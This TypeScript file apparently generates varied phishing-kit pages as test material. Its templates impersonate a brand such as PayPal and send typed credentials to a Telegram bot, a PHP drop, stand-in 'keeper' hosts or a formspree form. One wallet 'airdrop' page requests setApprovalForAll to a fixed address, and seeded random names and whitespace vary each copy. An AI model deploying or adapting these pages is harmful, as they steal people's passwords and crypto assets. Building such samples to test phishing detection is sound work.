// Model-written kits, each of which sends its data in another way, and the changes that kits make from copy to copy.
import { createHash } from 'node:crypto';
import { page } from '../site';

/** What differs between two copies of a kit. */
export interface Copy {
  /** Seeds its class names, IDs, variables, tokens and file names. */
  seed: number;
  brand: string;
  victim: string;
  /** Tells one buyer's drop, bot or wallet from another's. From 1 to 9. */
  owner: number;
}

/** Gives the same made-up word for the same purpose within one copy. */
type Namer = (purpose: string) => string;
type Kit = (copy: Copy, name: Namer) => string;

export const botTokenOf = (owner: number): string => `70123456${owner}0:AA${'Hq3x'.repeat(8)}z`;

/** A login form, with the IDs `form`, `user` and `secret`. */
function login({ brand, victim }: Copy, name: Namer, action = ''): string {
  return `<!-- ${name('comment')} --><form id="${name('form')}" class="${name('box')}" method="post" action="${action}">
    <input type="hidden" name="${name('field')}" value="${name('token')}">
    <label>${brand} e-mail</label><input id="${name('user')}" name="email" type="email" value="${victim}">
    <label>Password</label><input id="${name('secret')}" name="password" type="password">
    <button class="${name('button')}">Continue</button></form>`;
}

const KITS = {
  bot: (copy, name) =>
    page(
      `Sign in to ${copy.brand}`,
      `<h1>${copy.brand}</h1><p>Hello ${copy.victim}, a document has been shared with you. Sign in to read it before the link runs out.</p>
      ${login(copy, name)}<script>// ${name('note')}
      const ${name('a')} = '${botTokenOf(copy.owner)}';
      document.getElementById('${name('form')}').addEventListener('submit', async (${name('e')}) => {
        ${name('e')}.preventDefault();
        const ${name('b')} = document.getElementById('${name('user')}').value + ' ' + document.querySelector('[type=password]').value;
        await fetch('https://api.telegram.org/bot' + ${name('a')} + '/sendMessage', { method: 'POST',
          headers: { 'content-type': 'application/json' }, body: JSON.stringify({ chat_id: 42, text: ${name('b')} }) });
        document.querySelector('.${name('button')}').textContent = 'Try again';
      });</script>`,
    ),

  twice: (copy, name) =>
    page(
      `${copy.brand} Webmail`,
      `<header><h2>${copy.brand}</h2></header><section><p>Your session has ended. Enter your details again to get back to the messages that wait for you.</p>
      ${login(copy, name)}</section><footer><small>Ref ${copy.seed}</small></footer><script>
      var ${name('n')} = 0, ${name('h')} = window.location.hash.substr(1); /* ${name('note')} */
      if (${name('h')}.indexOf('@') > 0) document.getElementById('${name('user')}').value = ${name('h')};
      document.getElementById('${name('form')}').onsubmit = function () {
        ${name('n')} = ${name('n')} + 1;
        var ${name('x')} = new XMLHttpRequest();
        ${name('x')}.open('POST', '${name('folder')}/${name('file')}.php');
        ${name('x')}.send(new FormData(this));
        if (${name('n')} >= 2) window.location.replace('https://www.${name('exit')}.example/');
        else alert('Wrong password');
        return false;
      };</script>`,
    ),

  drop: (copy, name) =>
    page(
      `${copy.brand}: log in`,
      `<nav><ul><li>Personal</li><li>Business</li></ul></nav><h1>${copy.brand}</h1>
      <p>We could not complete your last payment, ${copy.victim}. Log in to look over the details and try once more.</p>
      ${login(copy, name, `https://keeper${copy.owner}.example/${name('folder')}/next.php?id=${name('token')}`)}`,
    ),

  relay: (copy, name) =>
    page(
      `${copy.brand} voicemail`,
      `<article><h3>${copy.brand}</h3><table><tr><td>Caller</td><td>Withheld</td></tr><tr><td>For</td><td>${copy.victim}</td></tr></table>
      <p>One new voice message is ready. Say who you are, and it will start to play.</p></article>
      ${login(copy, name, `https://formspree.io/f/xqk${copy.owner}wzrb`)}`,
    ),

  wallet: ({ brand, owner }, name) =>
    page(
      `${brand} airdrop`,
      `<div class="${name('box')}"><h1>Claim your ${brand} airdrop</h1><ol><li>Connect wallet</li><li>Approve</li><li>Receive your free tokens</li></ol>
      <p>Hurry, this offer ends soon for all who took part.</p><button id="${name('button')}">Connect wallet</button></div><script>
      const ${name('to')} = '0x${`${owner}c4be9a7d1`.repeat(4)}';
      document.getElementById('${name('button')}').onclick = async () => {
        const [${name('from')}] = await window.ethereum.request({ method: 'eth_requestAccounts' });
        await window.ethereum.request({ method: 'eth_sendTransaction', params: [setApprovalForAll(${name('from')}, ${name('to')})] });
      };</script>`,
    ),

  /** It has no part of its own: its server keeps the data. */
  plain: (copy, name) =>
    page(
      `${copy.brand} account`,
      `<aside><h4>Notice</h4><dl><dt>Status</dt><dd>Limited</dd></dl></aside><h1>${copy.brand}</h1>
      <p>Your account has been suspended, ${copy.victim}. Verify it within 24 hours, or all that it holds will be removed for good.</p>
      ${login(copy, name, `/${name('folder')}/${name('file')}`)}`,
    ),
} satisfies Record<string, Kit>;

export type KitName = keyof typeof KITS;
export const KIT_NAMES = Object.keys(KITS) as KitName[];

export function kitPage(kit: KitName, changes: Partial<Copy> = {}): string {
  const copy = { seed: 1, brand: 'PayPal', victim: 'ann@mail.example', owner: 1, ...changes };
  const name: Namer = (purpose) =>
    `k${createHash('sha256')
      .update(`${copy.seed} ${purpose}`)
      .digest('hex')
      .slice(0, 4 + (copy.seed % 5))}`;
  return KITS[kit](copy, name).replaceAll('\n', '\n'.padEnd(1 + (copy.seed % 4), '\n\t '));
}
